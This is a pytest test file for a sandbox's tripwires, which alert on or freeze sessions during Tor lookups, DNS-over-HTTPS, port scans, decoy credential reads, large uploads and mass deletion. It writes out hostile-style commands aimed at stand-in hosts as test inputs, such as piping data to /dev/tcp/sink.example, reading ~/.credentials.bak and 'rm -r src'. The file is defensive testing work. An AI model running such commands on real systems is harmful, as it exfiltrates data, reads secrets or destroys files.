"""Tripwires in real sessions."""

import contextlib
import socket
import threading

import pytest
from harness.network import Network
from harness.servers import Request
from harness.wait import DEADLINE, wait_until
from harness.world import Session, World

MEGABYTE = 1 << 20


def trips(world: World, name: str) -> list[tuple[str, str]]:
    return [(entry["wire"], entry["action"]) for entry in world.log(name) if entry["event"] == "tripwire"]


def wait_frozen(session: Session) -> None:
    wait_until(lambda: session.info()["state"] == "frozen", "the freeze")


def commit_files(world: World, count: int) -> None:
    for number in range(count):
        world.write(f"src/{number}.txt", f"{number}\n")
    world.sh("git add . && git commit -qm Files")


@pytest.mark.parametrize(
    "wire, script",
    [
        ("tor", "getent hosts hidden.onion; getent hosts other.onion"),
        ("doh", "! curl -s telnet://resolver.example:853 </dev/null"),
        ("refused", "! curl -sf 'http://scan.example:[1-30]/'"),
        ("decoy", "grep -q token ~/.credentials.bak"),
    ],
)
def test_a_wire_alerts_once_and_the_session_goes_on(world: World, wire: str, script: str) -> None:
    result = world.inside(f"{script} || true; echo done", "--name", "fix", "--ask", "0")
    assert result.out.endswith("done\n") and "weir: tripwire: " in result.err
    assert trips(world, "fix") == [(wire, "alert")]


def test_the_other_wires_freeze_too_and_say_why(world: World) -> None:
    commit_files(world, 20)
    world.config("[tripwires]\naction = freeze\nrefused = 5\n")
    session = world.start("fix", "--ask", "0")
    causes = [
        ("tor", "curl -s telnet://relay.example:9050 </dev/null", "relay.example"),
        ("doh", "curl -s https://dns.google/", "dns.google"),
        ("refused", "curl -s 'http://scan.example:[1-5]/'", "5 "),
        ("deleted", "rm -r src", "20 "),
    ]
    for wire, script, reason in causes:
        cause = session.spawn(script)
        wait_frozen(session)
        assert trips(world, "fix")[-1] == (wire, "freeze")
        assert reason in world.weir("pending").err
        world.weir("pending", "--dismiss")
        world.weir("thaw", "fix")
        cause.wait()


def test_the_decoy_freezes_its_reader_and_says_why_in_the_inbox(world: World) -> None:
    world.config("[tripwires]\naction = freeze\n")
    session = world.start("fix")
    reader = session.spawn("cat ~/.credentials.bak")
    wait_frozen(session)
    assert reader.out == "" and trips(world, "fix") == [("decoy", "freeze")]
    world.terminal("weir", size=(160, 30)).wait_for("decoy credential file")

    world.weir("thaw", "fix")
    assert "token" in reader.wait().out


def test_a_decoy_replaces_a_link_without_following_it(world: World) -> None:
    precious = world.write(world.home / "precious", "mine\n")
    session = world.start("fix")
    session.sh(f"touch work; ln -sf {precious} ~/.credentials.bak")
    session.stop()
    assert "token" in world.weir("resume", "fix", "--", "sh", "-c", "cat ~/.credentials.bak").out
    assert precious.read_text() == "mine\n"


def test_an_upload_is_frozen_before_another_megabyte_leaves(world: World, net: Network) -> None:
    received, ended = [0], threading.Event()

    def sink(connection: socket.socket) -> None:
        while data := connection.recv(MEGABYTE):
            received[0] += len(data)
        ended.set()

    net.tcp("sink.example", 7000, sink)
    world.config("[tripwires]\nupload = 8M\naction = freeze\n")
    script = "exec bash -c 'head -c 100M /dev/zero > /dev/tcp/sink.example/7000'"
    session = world.start("fix", "--allow", "sink.example:7000", script=script)
    wait_frozen(session)
    session.stop()
    wait_until(ended.is_set, "the end of the connection")
    assert 7 * MEGABYTE < received[0] < 9 * MEGABYTE
    assert trips(world, "fix") == [("upload", "freeze")]


@pytest.mark.parametrize("scheme, rule", [("http", "allow"), ("https", "PUT /**")])
def test_uploads_add_up_across_requests_but_not_across_hosts(
    world: World, net: Network, scheme: str, rule: str
) -> None:
    received, ended = [0], threading.Semaphore(0)

    def sink(request: Request) -> None:
        with contextlib.suppress(OSError, EOFError):
            for chunk in request.chunks():
                received[0] += len(chunk)
            request.reply()
        ended.release()

    net.web("sink.example", sink)
    net.web("other.example", lambda request: request.reply(str(len(request.body))))
    hosts = f"[hosts]\nsink.example = {rule}\nother.example = {rule}\n"
    world.config(f"{hosts}[tripwires]\nupload = 4M\naction = freeze\n")
    session = world.start("fix")
    upload = f"truncate -s %s /tmp/data; curl -sSf -H Expect: -T /tmp/data {scheme}://%s.example/;"
    session.sh(upload % ("3M", "other") + upload % ("3M", "sink"))
    assert trips(world, "fix") == []

    session.spawn(upload % ("100M", "sink"))
    wait_frozen(session)
    session.stop()
    assert all(ended.acquire(timeout=DEADLINE) for _ in range(2))
    assert 3 * MEGABYTE <= received[0] < 5 * MEGABYTE


def test_a_mass_deletion_trips(world: World) -> None:
    commit_files(world, 20)
    world.start("fix").sh("rm -r src")
    assert wait_until(lambda: trips(world, "fix")) == [("deleted", "alert")]


def test_ordinary_work_trips_nothing(world: World, net: Network) -> None:
    net.web("registry.example")
    world.git("branch", "nearly-empty")
    commit_files(world, 20)
    script = """
        curl -sS 'https://registry.example/package-[1-100]' > /dev/null
        ! curl -sf 'http://telemetry.example/[1-100]'
        mkdir build; (cd build; touch $(seq 200)); rm -r build
        ls -la ~; find ~ -type f; du -s ~
        git checkout -q nearly-empty
    """
    world.inside(script, "--name", "fix", "--allow", "registry.example", "--ask", "0")
    assert trips(world, "fix") == []
    assert any(entry["event"] == "checkpoint" for entry in world.log("fix"))
